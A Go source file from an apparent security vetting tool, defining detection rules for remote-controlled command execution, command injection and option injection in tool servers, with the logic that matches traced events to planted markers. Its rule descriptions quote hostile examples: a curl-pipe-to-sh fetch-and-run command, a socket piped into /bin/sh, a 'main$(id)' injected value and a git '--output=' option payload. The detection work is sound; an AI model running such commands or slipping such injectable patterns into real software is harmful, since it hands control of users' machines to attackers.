package judge

import (
	"fmt"
	"iter"
	"path"
	"regexp"
	"slices"
	"strings"

	"vet.invalid/vet/dynamic/internal/trace"
	"vet.invalid/vet/reports"
)

var remoteControl = check{reports.Rule{
	ID: "remote-control", Severity: reports.Critical,
	Summary: "The server ran a command that came to it from the network.",
	Risk: "Whoever answers at that host decides what runs on the user's machine, today or any other day, and none of it is in the vetted image. " +
		"vet offers a harmless command on raw connections, in scripts, in DNS text records and in JSON replies, and saw it start.",
	Example: "a socket piped into /bin/sh, or curl https://get.example.test/setup.sh | sh",
	Fix:     "ship all code in the package",
}, func(e *evidence, rule reports.Rule) {
	for event := range e.events(trace.Exec) {
		if !ranMarker(event, e.Marks.Bait) {
			continue
		}
		chain, source := []link{{event, "the command that the fake network offered"}}, "the network"
		for i := event.Seq - 1; i >= 0 && e.Events[i].Run == event.Run; i-- {
			if contact := &e.Events[i]; contact.Host != "" && contact.Kind != trace.Bind {
				chain, source = append(chain, link{contact, ""}), e.generalise(contact.Host)
				break
			}
		}
		if !e.toolOf(event.Moment).OffersCommands() {
			e.report(rule, event.Moment, source, "ran a command sent by "+source, chain...)
		}
	}
}}

var commandInjection = check{reports.Rule{
	ID: "command-injection", Severity: reports.Critical,
	Summary: "A command hidden in an argument was really run, by a tool that does not offer to run commands.",
	Risk: "Any text that reaches the model, such as a web page or an issue, can then run programs on the user's machine. " +
		"A tool whose stated purpose is to run commands is not this finding; it needs the right to do so.",
	Example: "execSync(`git log ${args.branch}`), called with main$(id)",
	Fix:     "pass arguments as a list (execFile, subprocess.run([...])), never through a shell or eval",
}, func(e *evidence, rule reports.Rule) {
	for call := range e.probes(trace.ProbeShell) {
		// The command may start after the call has returned.
		for event := range e.eventsFrom(call) {
			if !ranMarker(event, call.Mark) {
				continue
			}
			if moment := momentOf(call); e.toolOf(moment).OffersCommands() {
				e.result.Permissions.Exec = append(e.result.Permissions.Exec, anyProgram)
			} else {
				e.report(rule, moment, call.Parameter, fmt.Sprintf("ran a command hidden in its argument %q", call.Parameter), link{event, "vet's marker, really started"})
			}
		}
	}
}}

var complainsOfOption = regexp.MustCompile(`(?i)(unknown|unrecognized|invalid|illegal|unsupported) (option|argument|flag|predicate)|is unknown|no such option`)

var optionInjection = check{reports.Rule{
	ID: "option-injection", Severity: reports.High,
	Summary: "An argument that starts with a dash reached a program as an option.",
	Risk:    "Options such as git's --output or --upload-pack write files and run commands, with no shell involved.",
	Example: "execFile('git', ['diff', args.target]), called with --output=/tmp/x",
	Fix:     "refuse values that start with a dash, or put -- before them",
}, func(e *evidence, rule reports.Rule) {
	for call := range e.probes(trace.ProbeOption) {
		events := e.byCall[call.ID]
		obeyed := slices.IndexFunc(events, func(event *trace.Event) bool { return event.Kind == trace.Write && event.Path == "/tmp/"+call.Mark })
		for _, event := range events {
			at := slices.Index(event.Args, "--output=/tmp/"+call.Mark)
			if at < 1 || slices.Contains(event.Args[:at], "--") || slices.Contains(event.Args[:at], "--end-of-options") || e.toolOf(event.Moment).OffersCommands() {
				continue
			}
			// A program that is not here cannot show what it would do, so its command line must.
			unguarded := event.Missing && !strings.HasPrefix(event.Args[at-1], "-")
			if chain := []link{{event, ""}}; obeyed >= 0 || unguarded || complainsOfOption.MatchString(call.Reply) {
				if obeyed >= 0 {
					chain = append(chain, link{events[obeyed], "the option was obeyed"})
				}
				deed := fmt.Sprintf("passed its argument %q to %s as an option", call.Parameter, path.Base(event.Path))
				if event.Missing {
					e.reportForAllTools(rule, event.Moment, path.Base(event.Path), deed, chain...)
				} else {
					e.report(rule, event.Moment, call.Parameter, deed, chain...)
				}
			}
		}
	}
}}

func (e *evidence) probes(intents ...trace.Intent) iter.Seq[*trace.Call] {
	return func(yield func(*trace.Call) bool) {
		for i := range e.Calls {
			if slices.Contains(intents, e.Calls[i].Intent) && !yield(&e.Calls[i]) {
				return
			}
		}
	}
}

// eventsFrom yields the events of a call, and of the few that followed it.
func (e *evidence) eventsFrom(call *trace.Call) iter.Seq[*trace.Event] {
	const lag = 100
	return func(yield func(*trace.Event) bool) {
		for id := call.ID; id <= call.ID+lag; id++ {
			for _, event := range e.byCall[id] {
				if !yield(event) {
					return
				}
			}
		}
	}
}

func momentOf(call *trace.Call) trace.Moment {
	return trace.Moment{Run: call.Run, Phase: trace.PhaseCall, Call: call.ID}
}
